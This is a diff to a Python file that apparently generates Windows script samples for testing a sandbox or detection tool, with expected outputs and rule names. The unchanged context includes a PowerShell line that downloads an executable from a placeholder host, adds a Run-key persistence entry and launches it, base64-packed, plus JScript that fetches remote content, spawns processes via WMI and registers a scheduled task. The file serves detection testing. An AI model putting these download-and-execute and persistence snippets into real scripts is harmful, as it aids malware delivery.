@@ -28,7 +28,7 @@ def powershell(out):
         (New-Object -ComObject WScript.Network).UserName -eq $env:USERNAME
         Start-Sleep 600; cmd /c echo child""",
               run=says("5 ie MaximumDriveCount Invoke-WebRequest", "1|2|3", "65 66", "True", "True", "child"),
-              says=["waited 10 minutes"])
+              says=["skipped a wait of"])
     inner = rf"(New-Object Net.WebClient).DownloadFile('{HOST}/a' + '.exe', $env:TEMP + '\a.exe'); " \
             rf"sp HKCU:\{RUN} Greeter hostname; Start-Process $env:TEMP\a.exe"
     packed = base64.b64encode(inner.encode()).decode()
@@ -66,20 +66,23 @@ def programs(out):
 
 def script_host(out):
     out.clean("executing.vbs", 'Function Twice(a)\nExecute "b = a * 2"\nTwice = Eval("b")\nEnd Function\n'
-              'WScript.Echo Twice(2), Join(Array(1, 2), "-"), AscW(ChrW(8364))\n', run=says("4 1-2 8364"),
+              'WScript.Echo Twice(2), Join(Array(1, 2), "-"), AscW(ChrW(8364))\n'
+              'WScript.Echo CreateObject("MSXML2.DOMDocument").createElement("a").xml\n', run=says("4 1-2 8364", "<a/>"),
               says=['"text":"b = a * 2"'])
     out.add("objects.js", f"""
         var http = new ActiveXObject("MSXML2.ServerXMLHTTP.6.0"), stream = new ActiveXObject("ADODB.Stream");
         http.open("GET", "{HOST}/a.json", false); http.send();
         stream.Type = 1; stream.Open(); stream.Write(http.responseBody); stream.SaveToFile("a.json", 2);
         WScript.Echo(new ActiveXObject("Scripting.FileSystemObject").OpenTextFile("a.json").ReadLine());
+        var child = new ActiveXObject("WScript.Shell").Exec("powershell -");
+        child.StdIn.Write("6 * "); child.StdIn.Write("7"); child.StdIn.Close(); WScript.Echo(child.StdOut.ReadLine());
         GetObject("winmgmts:Win32_Process").Create("cmd /c rem by WMI");
         new ActiveXObject("Shell.Application").ShellExecute("cmd", "/c rem by the shell");
         var service = new ActiveXObject("Schedule.Service"); service.Connect();
         var task = service.NewTask(0), action = task.Actions.Create(0);
         action.Path = "cmd"; action.Arguments = "/c rem by a task";
         service.GetFolder("\\\\").RegisterTaskDefinition("Greeter", task, 6, null, null, 3);""",
-            run=says('{"status":"ok"}'), gaps=[], rules=["windows-task-scheduled"],
+            run=says('{"status":"ok"}', "42"), gaps=[], rules=["windows-task-scheduled"],
             says=[f'"command_line":"cmd /c rem by {who}"' for who in ("WMI", "the shell")]
             + ["went through the scheduled task Greeter"])
     out.clean("encoded.vbe", screnc('WScript.Echo "vbe"'), run=says("vbe"))
